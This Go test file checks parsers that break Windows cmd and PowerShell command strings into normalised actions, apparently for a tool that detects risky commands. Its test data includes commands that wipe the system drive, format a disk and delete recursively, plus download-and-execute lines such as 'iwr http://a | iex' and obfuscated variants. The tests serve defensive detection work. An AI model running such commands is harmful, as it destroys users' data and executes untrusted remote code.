package inline

import "testing"

var cmdExamples = []example{
	{`@RD/S/Q "C:\My Files" & DEL /F a,b && echo done`, `Exec(rd, /s, /q, C:\My Files) Exec(del, /f, a, b) Exec(echo, done)`},
	{`"rd /s /q %SystemDrive%\"`, `Exec(rd, /s, /q, C:\)`},
	{`d^el %USERPROFILE%\* %systemroot% %other% 100%`, `Exec(del, C:\Users\¶\★, C:\Windows, §, 100%)`},
	{"echo a ^& del b \"& del c\" 2>nul >>log\nrem del d & del e\n:: del f", `Append(log) Exec(echo, a, &, del, b, & del c)`},
	{`C:\Windows\System32\Format.com D: /Q`, `Exec(format, D:, /q)`},
	{`if not exist a (del b) else del c || del d`, `?Exec(del, b) ?Exec(del, c) ?Exec(del, d)`},
	{`if "%a%" == "" del a & if 1==1 del b`, `?Exec(del, a) ?Exec(del, b)`},
	{`for /d %%d in (a b*) do rd /s "%%d"`, `Exec(rd, /s, a) Exec(rd, /s, b★)`},
	{`for /f %i in ('del a') do echo %i`, `Exec(del, a) Exec(echo, §)`},
	{`set "c=rd /s" & call %c% a & start "" /b del b`, `Exec(rd, /s, a) Exec(del, b)`},
	{`cd /d C:\ && del /s *`, `Exec(cd, /d, C:\) Exec(del, /s, C:\★)`},
}

var powershellExamples = []example{
	{`ri -r -fo ~\a, "$env:USERPROFILE\b"; RD $HOME -Recurse:$false`, `Exec(remove-item, -recurse, -force, C:\Users\¶\a, C:\Users\¶\b) Exec(remove-item, C:\Users\¶)`},
	{"Write-Host 'rm a; it''s' \"`$(rm b)\" # rm c\n<# rm d #>", `Exec(write-host, rm a; it's, $(rm b))`},
	{"echo \"$(rm a)\"; R`emove-Item `\n b", `Exec(remove-item, a) Exec(write-output, §) Exec(remove-item, b)`},
	{`$d = $env:SystemDrive + '\'; & ('r' + 'm') -rf $d`, `Exec(remove-item, -recurse, -force, C:\)`},
	{`gci C:\a -r | rm -fo`, `Exec(get-childitem, C:\a, -recurse) Exec(remove-item, -force, -recurse, C:\a)`},
	{`ls -Filter *.o | % { del $_.FullName }`, `Exec(get-childitem, -filter, ★.o) Exec(remove-item, .\★.o)`},
	{`iwr http://a | iex`, `Exec(invoke-webrequest, http://a) Connect(http://a) Eval(§<net>)`},
	{`IEX (New-Object Net.WebClient).DownloadString('http://a')`, `Exec(new-object, Net.WebClient) Connect(http://a) Eval(§<net>)`},
	{`iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('cm0gYQ==')))`, `Exec(remove-item, a)`},
	{`if(Test-Path a){rm a}else{rm b}; try { rm c } catch { rm d }`, `Exec(test-path, a) ?Exec(remove-item, a) ?Exec(remove-item, b) Exec(remove-item, c) ?Exec(remove-item, d)`},
	{`foreach ($d in 'a', 'b') { rm "$d\x" }`, `Exec(remove-item, a\x, b\x)`},
	{`function f { rm a }; f`, `?Exec(remove-item, a) Exec(remove-item, a)`},
	{`[System.IO.Directory]::Delete("C:\a", $true)`, `Exec(remove-item, -recurse, C:\a)`},
	{`$h = @{ rm = 1; del = (rm a) }; sc.exe delete b 2>$null > c`, `Exec(remove-item, a) Write(c) Exec(sc, delete, b)`},
	{"$s = @'\nrm a\n'@\ngps node | kill -f", `Exec(get-process, node) Exec(stop-process, -force, node)`},
}

func TestCmd(t *testing.T)        { check(t, Cmd, cmdExamples) }
func TestPowerShell(t *testing.T) { check(t, PowerShell, powershellExamples) }
